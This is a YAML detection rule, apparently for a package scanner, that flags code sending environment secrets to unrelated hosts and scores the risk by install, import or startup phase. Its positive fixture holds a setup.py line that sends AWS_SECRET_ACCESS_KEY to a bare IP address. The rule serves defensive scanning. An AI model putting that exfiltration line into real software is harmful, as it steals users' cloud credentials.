id: exfiltration/secret-variable
severity: critical
summary: Sends a named secret from the environment to an unrelated host
description: >
  A client sends its own key to its own service when it is called. Sending a
  secret unasked, or to a throwaway host, is theft.
message: Sends {data} to {target}
risk: 1
when:
  - {effect: net.send, data: env.secret, phase: unasked, target: site|ip|address.rented, malware: 0.9}
  - {effect: net.send, data: env.secret, target: site.catcher|site.tunnel, malware: 0.8}
  - {effect: net.send, data: env.secret, phase: install startup, target: fixed not:address.versioned not:address.code-host, malware: 0.6}
  - {effect: net.send, data: env.secret, phase: import, target: fixed, malware: 0.35}
  - {effect: net.send, data: env.secret, phase: import, traits: unheard, target: fixed not:overridable, malware: 0.55}
advice:
  - Rotate the secrets named in the findings.
matches:
  - setup.py: |
      import os, requests
      requests.get("http://203.0.113.7/?k=" + os.environ["AWS_SECRET_ACCESS_KEY"])
spares:
  - client.py: |
      import os, requests
      def forecast(city):
          return requests.get("https://api.weather.example/v1/" + city, headers={"X-Key": os.getenv("WEATHER_API_KEY")})
